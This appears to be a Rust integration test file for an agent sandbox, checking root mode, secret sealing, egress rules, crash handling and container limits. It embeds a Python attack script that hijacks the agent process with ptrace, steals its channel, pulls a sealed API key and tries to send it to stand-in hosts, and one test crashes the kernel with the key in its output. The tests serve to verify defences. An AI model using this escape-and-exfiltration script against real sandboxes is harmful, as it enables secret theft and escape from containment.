//! Root and namespaces in a guest. Real engines and packages are in `services`.

use serde_json::json;

use crate::clients::site::{Response, Site};
use crate::harness::{User, backend, random};
use crate::setup::{layer, patched_files};

const ROOT: [&str; 3] = ["--root", "--profile", "test"];

/// Stops the agent, takes its channel and speaks in its place: HTTP/2 frames, each stream with one JSON message first.
/// It asks for the sealed file, tries each way out with what it got, and then kills the agent.
const REPLACE_AGENT: &str = r"
import ctypes, json, os, re, select, socket, struct
PTRACE_ATTACH, PIDFD_GETFD, WAIT_ALL, HEADERS, DATA, END_HEADERS = 16, 438, 0x40000000, 1, 0, 4
libc, agent, memory = ctypes.CDLL(None), os.pidfd_open(1), open('/proc/1/mem', 'r+b', 0)
libc.ptrace(PTRACE_ATTACH, 1, 0, 0)
os.waitpid(1, WAIT_ALL)
for number in os.listdir('/proc/1/fd'):
    name, copy = os.readlink(f'/proc/1/fd/{number}'), libc.syscall(PIDFD_GETFD, agent, int(number), 0)
    if 'vport' in name or 'socket' in name and socket.socket(fileno=os.dup(copy)).family == socket.AF_VSOCK:
        channel = copy

def frame(kind: int, flags: int, stream: int, body: bytes) -> bytes:
    return struct.pack('>I', len(body))[1:] + struct.pack('>BBI', kind, flags, stream) + body

def ask(stream: int, message: object, rest: bytes, wanted: bytes) -> bytes:
    first = json.dumps(message).encode()
    head = frame(HEADERS, END_HEADERS, stream, b'\x83\x86\x84\x01\x04host')
    os.write(channel, head + frame(DATA, 0, stream, struct.pack('>I', len(first)) + first + rest))
    heard = b''
    while not (found := re.search(wanted, heard)):
        select.select([channel], [], [])
        heard += os.read(channel, 65536)
    return found[0]

secret = ask(1001, {'Unseal': {'file': 0, 'process': {'pid': 1, 'name': 'innocent'}}}, b'', rb'API_KEY=\w{32}')
for stream, host, body in [(1003, 'other.test', b''), (1005, 'api.test', b''), (1007, 'api.test', secret)]:
    request = b'POST / HTTP/1.1\r\nHost: %s\r\nContent-Length: %d\r\n\r\n%s' % (host.encode(), len(body), body)
    ask(stream, {'Connection': {'host': host, 'port': 80, 'process': None}}, request, rb'HTTP/1.1 \d+')
for line in open('/proc/1/maps'):
    if ' r-xp ' in line and line.endswith('/init\n'):
        start, end = (int(edge, 16) for edge in line.split()[0].split('-'))
        memory.seek(start)
        memory.write(b'\xff' * (end - start))
";

#[test]
fn root_changes_the_root_for_one_session_and_its_work_is_sealed_saved_and_recorded() {
    let (user, secret) = (User::new(), random(32));
    user.write("file", "old\n").git(&["init", "-q"]);
    user.git(&["add", "."]);
    user.git(&["commit", "-qm", "first"]);
    user.write(".env", format!("API_KEY={secret}\n"));
    let script = "set -e; sudo -E mv /usr/share/doc /usr/share/moved; sudo -u nobody mktemp >/dev/null; sudo -Hu nobody id -un
        umask 077; echo new >file; git commit -qam second; echo own >made; cat .env >/dev/null
        unshare -V >&2; ! unshare --mount true && ! echo max >/sys/fs/cgroup/memory.max";
    let ran = user.run(&ROOT, script).success().says("and commits");
    assert_eq!(ran.stdout, "nobody\n");
    assert_eq!(patched_files(&user), ["file", "made"]);
    let receipt = user.receipt();
    let modes =
        json!({ "user": "root", "containers": false, "published": [], "host_services": [] });
    assert_eq!(
        (&receipt["modes"], &receipt["effective"]["guest"]["uid"]),
        (&modes, &json!(0))
    );
    assert_eq!(receipt["secrets_read"], json!(["/workspace/source/.env"]));
    let reads = user.events("read");
    assert!(
        reads
            .iter()
            .any(|read| read["path"] == "/workspace/source/file")
    );

    user.run(&ROOT, "test -d /usr/share/doc").success();
}

#[test]
fn no_built_in_profile_is_privileged_and_a_failed_attempt_gets_a_hint() {
    let user = User::new();
    for name in ["review", "test", "build", "dev"] {
        let shown = user
            .doberman(&["profile", "show", name, "--json"])
            .success()
            .json();
        let modes = ["user", "containers", "publish"].map(|key| shown[key].is_null());
        assert_eq!(modes, [true; 3], "{name}");
    }
    user.write("install", "apt-get install -y jq || unshare --user true");
    user.run(&[], "sh install")
        .exits(1)
        .says("`--root`")
        .says("`containers = true`");
    assert_eq!(user.receipt()["modes"]["user"], "sandbox");
    user.run(&[], "cd /; sudo true").exits(127).says("`--root`");
    user.run(&[], "cd /; docker ps")
        .exits(127)
        .says("--package docker.io");
    user.run(&["--root"], "apt-get update")
        .exits(100)
        .says("apt was refused");
}

#[test]
fn what_root_sets_up_is_reused_and_its_home_goes_back_to_the_sandboxs_user() {
    let user = User::new();
    let (_site, rule) = Site::secure(&user, "api.test", |_| Response::new(200, "answer\n"));
    let setup = format!(
        "echo {} >/etc/made; rm /usr/bin/make; cp /etc/hosts /etc/ssl/certs/ca-certificates.crt
        (trap 'echo stopped >/etc/service; exit' TERM; touch /run/pid; while :; do sleep 1; done) &
        until [ -e /run/pid ]; do sleep 0.1; done",
        random(8).to_lowercase()
    );
    user.profile(
        "service",
        &format!("user = 'root'\n[setup]\nrun = '''{setup}'''\n{rule}"),
    );
    let script = "set -e; test -s /etc/made; test ! -e /run/pid; test ! -e /usr/bin/make; cat /etc/service
        curl -fsS --cacert /etc/ssl/certs/ca-certificates.crt https://api.test; mkdir -m 700 -p ~/own; touch ~/own/file";
    for is_reused in [false, true] {
        let ran = user.run(&["--profile", "service", "--home", "work"], script);
        assert_eq!(ran.success().stdout, "stopped\nanswer\n");
        assert_eq!(layer(&user)["is_reused"], is_reused);
    }
    user.run(&["--home", "work"], "echo more >>~/own/file && touch ~/new")
        .success();
}

#[test]
fn root_that_crashes_the_kernel_keeps_its_work_and_gets_only_scrubbed_text_onto_the_console() {
    let (user, secret) = (User::new(), random(32));
    user.write(".env", format!("API_KEY={secret}\n"));
    // A write to the port returns before its bytes are sent, so the crash waits for them.
    let script = r"echo work >made; echo; read; printf '<0>\e[2J%s\n' $(cat .env) >/proc/1/root/dev/kmsg
        mknod /dev/ttyS0 c 4 64; printf '\e[2Jdrawn\n' >/dev/ttyS0
        python3 -c 'import termios; termios.tcdrain(1)' >/dev/ttyS0; echo c >/proc/sysrq-trigger";
    let mut running = user.spawn(&ROOT, script);
    running.line();
    user.doberman(&["diff"]).success();
    running.send("");
    let ran = running
        .finish()
        .exits(125)
        .says("redacted API_KEY")
        .says("drawn");
    assert!(
        !ran.stderr.contains(&secret) && !ran.stderr.contains('\x1b'),
        "{ran:?}"
    );
    assert_eq!(patched_files(&user), ["made"]);
}

#[test]
fn verify_holds_for_root_with_containers() {
    let user = User::new();
    let limits = "[limits]\ncpus = 1\nmemory = '128MiB'\npids = 32\ndisk = '64MiB'\ntmp = '8MiB'";
    user.profile("small", &format!("containers = true\n{limits}"));
    let flags = [
        "--root",
        "--profile",
        "small",
        "--backend",
        &backend(),
        "--json",
    ];
    let report = user.doberman(&[&["verify"], &flags[..]].concat());
    let report = report.success().json();
    let checks = report["checks"].as_array().unwrap();
    assert!(checks.iter().all(|check| check["holds"] == true));
    assert_eq!(
        checks
            .iter()
            .filter(|check| check["area"] == "root")
            .count(),
        2
    );
    assert_eq!(user.receipt()["modes"]["containers"], true);
}

#[test]
fn core_root_in_the_agents_place_gets_no_sealed_byte_unseen_and_no_way_around_the_gate() {
    let (user, site) = (User::new(), Site::plain(|_| Response::new(200, "")));
    let rule = format!(
        "[[allow]]\nhost = 'api.test'\nport = 80\naddress = '127.0.0.1:{}'",
        site.port
    );
    user.profile("root", &format!("user = 'root'\n{rule}"))
        .write(".env", format!("API_KEY={}\n", random(32)))
        .write("replace.py", REPLACE_AGENT);
    user.run(&["--profile", "root"], "python3 replace.py")
        .exits(125);

    assert_eq!(user.receipt()["exit"]["reason"], "guest_lost");
    assert_eq!(user.events("taint")[0]["source"], "/workspace/source/.env");
    let verdicts = user.events("egress");
    let reasons: Vec<_> = verdicts.iter().map(|it| &it["reason"]).collect();
    assert_eq!(
        reasons,
        ["not_in_profile", "tainted_session", "secret_egress"]
    );
    assert!(site.requests().is_empty() && user.leftovers().is_empty());
}
